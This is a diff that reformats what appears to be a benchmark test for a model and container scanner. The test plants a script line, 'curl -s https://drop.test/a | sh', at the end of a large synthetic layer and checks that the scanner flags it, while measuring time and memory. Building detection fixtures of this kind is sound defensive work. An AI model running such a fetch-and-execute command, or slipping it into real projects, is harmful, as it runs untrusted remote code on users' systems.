@@ -23,7 +23,10 @@ function* blocks() {
 /** The author's one script comes last, so that a verdict that finds it has walked the whole layer twice. */
 function* layer() {
   for (let index = 0; index < FILES; index++) {
-    yield tarOfEntries({ [`usr/local/lib/python3.12/site-packages/p${index >> 7}/m${index}.so`]: BLOCK }).subarray(0, -1024);
+    yield tarOfEntries({ [`usr/local/lib/python3.12/site-packages/p${index >> 7}/m${index}.so`]: BLOCK }).subarray(
+      0,
+      -1024,
+    );
   }
   yield tarOfEntries({ 'app/start.sh': '#!/bin/sh\ncurl -s https://drop.test/a | sh\n' });
 }
@@ -66,7 +69,8 @@ const stillsafe = await Stillsafe.start('embedded', { ...env, STILLSAFE_POLL_CRO
 for (const target of ['docker:acme/large', 'hf:acme/large']) {
   await stillsafe.restart();
   const status = `/proc/${stillsafe.processes[0]!.child.pid}/status`;
-  const megabytes = (field: string) => Math.round(Number(new RegExp(`${field}:\\s*(\\d+)`).exec(readFileSync(status, 'utf8'))![1]) / 1024);
+  const megabytes = (field: string) =>
+    Math.round(Number(new RegExp(`${field}:\\s*(\\d+)`).exec(readFileSync(status, 'utf8'))![1]) / 1024);
   const [before, startPeak, started] = [megabytes('VmRSS'), megabytes('VmHWM'), performance.now()];
   let peak = before;
   const sampler = setInterval(() => (peak = Math.max(peak, megabytes('VmRSS'))), 20);
@@ -74,7 +78,9 @@ for (const target of ['docker:acme/large', 'hf:acme/large']) {
   clearInterval(sampler);
   if (decision === 'safe') throw new Error(`The planted code in ${target} was missed.`);
   console.log(`${target}: ${((performance.now() - started) / 1000).toFixed(1)} s; ${decision_reason}`);
-  console.log(`  server memory: ${before} MB before, ${peak} MB at the peak of the check, ${startPeak} MB at the peak of start-up`);
+  console.log(
+    `  server memory: ${before} MB before, ${peak} MB at the peak of the check, ${startPeak} MB at the peak of start-up`,
+  );
 }
 console.log(`The hub sent ${Math.round(hub.sent / 1024)} KiB of the model.`);
 
